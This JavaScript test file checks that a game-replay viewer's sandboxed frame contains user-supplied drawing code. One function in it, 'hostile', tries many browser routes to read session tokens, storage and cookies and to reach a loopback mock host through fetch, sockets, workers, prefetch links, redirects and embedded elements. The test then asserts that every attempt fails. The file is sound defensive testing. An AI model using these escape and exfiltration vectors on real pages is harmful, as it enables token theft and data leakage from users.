// What drawing code can do in its frame, and what it cannot.

import assert from "node:assert/strict";
import { createSocket } from "node:dgram";
import { once } from "node:events";
import { readFileSync, writeFileSync } from "node:fs";
import { createServer } from "node:net";
import { test } from "node:test";
import { setTimeout as sleep } from "node:timers/promises";
import * as harness from "./harness.js";

const { assertFits, fixture, go, momentOf, open, picture, reach, serve, settle, view } = harness;

const LOG = fixture("xiangqi-bot-1.rpl");
const FLEET = fixture("fleet-bot-1.rpl");
const PAGE = readFileSync(view(LOG), "utf8");
const ANY_ERROR = { expected: /^/ };

const redrawn = (html, code, style) => harness.redrawn(html, "xiangqi", code, style);

function openFile(t, code, options, style) {
  const file = `${harness.folder}/${crypto.randomUUID()}.html`;
  writeFileSync(file, redrawn(PAGE, code, style));
  return open(t, file, options);
}

/** The service's page, signed in with the backend's key, at a run of Xiangqi. */
async function openServed(t, code, style) {
  const service = await serve(t);
  const { run } = await service.call("/v1/submissions", readFileSync(LOG));
  const page = await open(t, `${service.url}/#token=${service.key}&run=${run}`, ANY_ERROR);
  await reach(page, 0);
  await page.route(`${service.url}/`, async (route) => {
    const response = await route.fetch();
    await route.fulfill({ response, body: redrawn(await response.text(), code, style) });
  });
  await page.reload();
  await page.unrouteAll();
  await reach(page, 0);
  return { page, ...service };
}

/** A host on loopback that counts every TCP connection and every UDP packet to its port. */
async function mockHost(t) {
  const mock = { contacts: 0 };
  const tcp = createServer((socket) => (mock.contacts++, socket.destroy())).listen(0, "127.0.0.1");
  await once(tcp, "listening");
  const udp = createSocket("udp4").on("message", () => mock.contacts++);
  udp.bind(tcp.address().port, "127.0.0.1");
  t.after(() => (tcp.close(), udp.close()));
  return Object.assign(mock, { host: `127.0.0.1:${tcp.address().port}` });
}

/** Drawing code that tries each way out, and draws what it has found. It runs in the browser. */
function hostile(host, h) {
  const url = `http://${host}/`;
  const blob = (code) => URL.createObjectURL(new Blob([code], { type: "text/javascript" }));
  const attempts = {
    token: () => parent.sessionStorage,
    session: () => JSON.stringify(sessionStorage),
    local: () => JSON.stringify(localStorage),
    cookie: () => document.cookie,
    database: () => indexedDB.databases(),
    caches: () => caches.keys(),
    fetch: () => fetch(url, { mode: "no-cors" }),
    import: () => import(url),
    scripts: () => globalThis.importScripts(url),
    beacon: () => navigator.sendBeacon(url),
    font: () => new FontFace("a", `url(${url})`).load(),
    transport: () => new WebTransport(`https://${host}/`).ready,
    peer: () => new RTCPeerConnection({ iceServers: [{ urls: `stun:${host}` }] }),
    navigate: () => location.assign(url),
    open: () => globalThis.open(url),
  };
  const unanswered = [
    () => new WebSocket(`ws://${host}/`),
    () => new EventSource(url),
    () => new Worker(url),
    () => new Worker(blob(`fetch("${url}")`)),
    () => new Worker(`data:text/javascript,fetch("${url}")`),
    () => {
      const request = new XMLHttpRequest();
      request.open("GET", url);
      request.send();
    },
  ];
  for (const attempt of unanswered) Promise.resolve().then(attempt).catch(String);
  const tried = Promise.allSettled(Object.values(attempts).map(async (attempt) => attempt()));
  let worked;
  return {
    draw(_, scene) {
      if (!worked) {
        tried.then((results) => {
          worked = Object.keys(attempts).filter((_, at) => results[at].status === "fulfilled");
          scene.select(null);
        });
      }
      for (const kind of ["key", "height", "stopped", "seek"]) {
        for (const value of ["End", 1e9, -1, {}]) postMessage({ kind, value });
      }
      const leave = `location = "${url}"`;
      return [
        worked && h("output", { id: "worked" }, `[${worked}]`),
        h("pre", { id: "seen" }, JSON.stringify([origin, location.href, scene]).slice(0, 1e5)),
        h("button", { id: "bait", onclick: leave, ONMOUSEOVER: leave, formaction: url }, "Bait"),
        ...["preconnect", "dns-prefetch", "prefetch", "stylesheet"].flatMap((rel) =>
          ["link", "LINK"].map((tag) => h(tag, { rel, href: url })),
        ),
        h("meta", { "http-equiv": "refresh", content: `0;url=${url}` }),
        h("a", { href: url, ping: url }, "Link"),
        h("form", { action: url }, h("button", null, "Send")),
        ...["iframe", "embed", "object", "script", "video", "img"].map((tag) =>
          h(tag, { src: url, data: url, srcset: url }),
        ),
        h("p", { style: { background: `url(${url})` } }, "Paint"),
        h("svg", null, ...["a", "image", "use", "script"].map((tag) => h(tag, { href: url }))),
      ];
    },
  };
}

for (const where of ["a file", "the service's page"]) {
  test(`in ${where}, hostile drawing code gets neither the token nor the network`, async (t) => {
    const mock = await mockHost(t);
    const code = `(${hostile})(${JSON.stringify(mock.host)}, h)`;
    const style = `@import "http://${mock.host}/"; body { background: url(http://${mock.host}/) }`;
    const { page, key = "token=" } =
      where === "a file"
        ? { page: await openFile(t, code, ANY_ERROR, style) }
        : await openServed(t, code, style);
    assert.equal(await picture(page).textContent("#worked"), "[]");
    await picture(page).click("#bait");
    const seen = await picture(page).textContent("#seen");
    assert.ok(seen.startsWith('["null","blob:null/') && !seen.includes(key));
    const ways = "a, link, form, iframe, embed, object, .stage :is(meta, script)";
    assert.equal(await picture(page).locator(ways).count(), 0);
    await sleep(1000);
    assert.equal(mock.contacts, 0);
    assert.equal(await momentOf(page), "0");
    assert.equal(await page.locator("[data-fallback]").count(), 0);

    // The mock does count a browser that is free to reach it.
    await page.goto(`http://${mock.host}/`).catch(() => {});
    assert.ok(mock.contacts > 0);
  });
}

test("broken drawing code becomes a warning and the tree", async (t) => {
  for (const [code, words] of [
    ["{ draw( }", /SyntaxError/],
    ["(() => { throw new Error('<b>early</b>') })()", /<b>early<\/b>/],
    ["{}", /exports no function `draw`/],
    ["{ draw() { throw new Error('late') }, label() { throw 1 } }", /late/],
    ["{ draw: () => ({ score: 1 }) }", /must return elements/],
  ]) {
    const page = await openFile(t, code, ANY_ERROR);
    await go(page, 1);
    assert.match(await picture(page).textContent("[data-fallback]"), words);
    assert.equal(await picture(page).textContent('[data-path="/turn"] .value'), '"black"');
    assert.match(await page.textContent(".timeline .here"), /move [a-i]\d[a-i]\d/);
  }
});

test("one game's syntax error leaves the service's other games alone", async (t) => {
  const { page, url, call } = await openServed(t, "{ draw( }");
  assert.match(await picture(page).textContent("[data-fallback]"), /SyntaxError/);
  await harness.screenshot(page, "frame-broken");
  const { run } = await call("/v1/submissions", readFileSync(FLEET));
  await page.goto(`${url}/#run=${run}`);
  await page.frameLocator("iframe").locator(".fleet").waitFor();
});

test("drawing code that never returns is stopped, and the page goes on", async (t) => {
  const page = await openFile(t, "{ draw(_, { moment }) { while (moment === '1'); } }");
  await page.clock.install();
  await page.keyboard.press("ArrowRight");
  await page.clock.fastForward(16_000);
  assert.match(await page.textContent("[data-fallback]"), /no picture in 15 seconds/);
  await page.keyboard.press("ArrowRight");
  assert.equal(await page.textContent('main [data-path="/turn"] .value'), '"red"');
});

test("a canvas and SVG text are shown, in the colours that they are given", async (t) => {
  const draw = (view, scene) => {
    if (view.turn === "black") {
      return '<svg viewBox="0 0 4 2"><rect width="4" height="2" style="fill: #00f"/></svg>';
    }
    const context = scene.canvas(400, 200);
    context.fillStyle = "#f00";
    context.fillRect(200, 0, 200, 200);
  };
  const page = await openFile(t, `{ draw: ${draw} }`, harness.PHONE);
  const halves = () =>
    picture(page).$eval(".stage > *", async (shown) => {
      await shown.decode?.();
      const context = new OffscreenCanvas(40, 20).getContext("2d", { willReadFrequently: true });
      context.drawImage(shown, 0, 0, 40, 20);
      return [10, 30].map((x) => context.getImageData(x, 10, 1, 1).data.join());
    });
  assert.deepEqual(await halves(), ["0,0,0,0", "255,0,0,255"]);
  await assertFits(page);
  const { width, height } = await picture(page).locator("canvas").boundingBox();
  assert.ok(width > 360 && Math.abs(width - 2 * height) < 3, `${width} by ${height}`);
  await go(page, 1);
  assert.deepEqual(await halves(), ["0,0,255,255", "0,0,255,255"]);
  await assertFits(page);
});

test("the frame follows the page's theme, and gives it labels, durations and keys", async (t) => {
  const game = {
    draw: "(_, { isMoving, speed }) => h('button', { class: 'card' }, `${isMoving} ${speed}`)",
    label: "({ at }) => `<i>step ${at}</i>`",
    effectDuration: "() => 60_000",
  };
  const code = `{ ${Object.entries(game).map((entry) => entry.join(": "))} }`;
  const page = await openFile(t, code);
  await page.getByLabel("Light or dark").click();
  await picture(page).waitForFunction(
    () => getComputedStyle(document.querySelector(".card")).backgroundColor === "rgb(27, 31, 38)",
  );
  await picture(page).press("button", "+");
  await picture(page).press("button", "ArrowRight");
  await reach(page, 1);
  assert.equal(await picture(page).textContent(".moving button"), "true 2");
  assert.match(await page.textContent(".timeline .here"), /<i>step 1<\/i>/);

  // With the game's duration, playback rests on a battle's first effect.
  const file = view(FLEET);
  const fleet = readFileSync(file, "utf8").replace('["fleet"]', '["fleet","xiangqi"]');
  writeFileSync(file, redrawn(fleet, code));
  const battle = await open(t, file);
  await go(battle, 1);
  await battle.keyboard.press("Space");
  await battle.waitForSelector('[data-moment^="2."]');
  const first = await momentOf(battle);
  await sleep(1000);
  await settle(battle);
  assert.equal(await momentOf(battle), first);
});
